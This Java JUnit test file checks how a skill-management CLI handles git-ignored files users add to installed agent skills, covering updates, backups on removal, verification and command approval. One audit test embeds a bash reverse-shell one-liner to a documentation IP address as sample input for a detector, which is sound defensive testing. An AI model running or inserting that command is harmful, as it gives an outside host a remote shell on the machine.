package dev.skill.cli.project;

import static org.assertj.core.api.Assertions.assertThat;

import dev.skill.cli.testing.CommandPackages;
import dev.skill.cli.testing.Folder;
import dev.skill.cli.testing.Run;
import dev.skill.cli.testing.SandboxTest;
import java.util.List;
import org.junit.jupiter.api.BeforeEach;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.ValueSource;

/** Files that the user adds to an installed skill, and that git ignores. */
class UserFilesTest extends SandboxTest {
    private static final String A = ".agents/skills/a/";

    private Folder kit;

    @BeforeEach
    void installAndSetUp() {
        kit = sandbox.folder("kit").withSkill("a", "first").write("skills/a/.gitignore", "node_modules/\n");
        project.write(".gitignore", ".env\n").commit();
        project.skill("add", "../kit", "-a", "claude-code").ok();
        project.write(A + ".env", "KEY=1")
                .script(A + "node_modules/x/run", "")
                .link(A + "node_modules/.bin/x", "../x/run");
    }

    @Test
    void theyBlockNothingAndSurviveAnUpdate() {
        for (String command : List.of("install", "ci", "verify")) {
            project.skill(command).ok();
        }
        assertThat(project.skill("diff", "a").ok().out()).doesNotContain("KEY");
        project.skill("verify", "--strict").exits(1).says(A + ".env");
        kit.withSkill("a", "second");
        project.skill("update").ok();
        assertThat(project.stored("a")).contains("second");
        assertThat(project.read(A + ".env")).isEqualTo("KEY=1");
        assertThat(project.path().resolve(A + "node_modules/.bin/x"))
                .isSymbolicLink()
                .isExecutable();
    }

    @Test
    void theAuditPassesOverThemButNotOverOtherAddedFiles() {
        String shell = "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1";
        project.write(A + ".env", shell).write(A + "node_modules/x/run", shell);
        assertThat(project.skill("audit").ok().out()).doesNotContain(".env", "node_modules");
        assertThat(project.write(A + "go.sh", shell).skill("audit").exits(1).out())
                .contains("reverse-shell", "go.sh");
    }

    @Test
    void removalSavesThem() {
        String backup = project.skill("remove", "a", "--json")
                .ok()
                .rows("backups", "backup")
                .get(0);
        assertThat(project.read(backup + "/.env")).isEqualTo("KEY=1");
        assertThat(project.exists(A)).isFalse();
    }

    @Test
    void anUpdateThatShipsSuchAFileDoesNotOverwriteIt() {
        kit.write("skills/a/.env", "KEY=theirs");
        project.skill("update").refused("modified").says(".env");
        assertThat(project.read(A + ".env")).isEqualTo("KEY=1");
    }

    @Test
    void aTrackedFileIsNeverOne() {
        project.git("add", "--force", A + ".env");
        project.skill("verify").exits(1).says(A + ".env");
    }

    @ParameterizedTest
    @ValueSource(strings = {".agents/", ".agents/skills/**", ".agents/skills/*/*", "*"})
    void ignoringTheWholeStoreDoesNotMakeEveryFileOne(String pattern) {
        project.write(".gitignore", ".env\n" + pattern + "\n").skill("verify").ok();
        project.write(A + "notes.md", "").skill("verify").exits(1).says(A + "notes.md");
    }

    @Test
    void approvedCommandsWaitUntilTheyAreConfirmedOnThisMachine() {
        CommandPackages.installLinter(project);
        String manifest = project.read("skill.json");
        project.write("bad.txt", "FORBIDDEN\n").write(".agents/skills/words/.env", "A=1");
        Run held = project.skill("check", "bad.txt");
        assertThat(held.out() + held.err()).contains("not confirmed").doesNotContain("FORBIDDEN");
        assertThat(project.skill("approve", "words", "--yes").ok().out()).contains(".agents/skills/words/.env");
        assertThat(project.skill("check", "bad.txt").out()).contains("FORBIDDEN");
        assertThat(project.read("skill.json")).isEqualTo(manifest);
        project.write(".agents/skills/words/.env", "A=22");
        assertThat(project.skill("approve", "--json").ok().rows("packages", "standing"))
                .containsExactly("unconfirmed");
    }
}
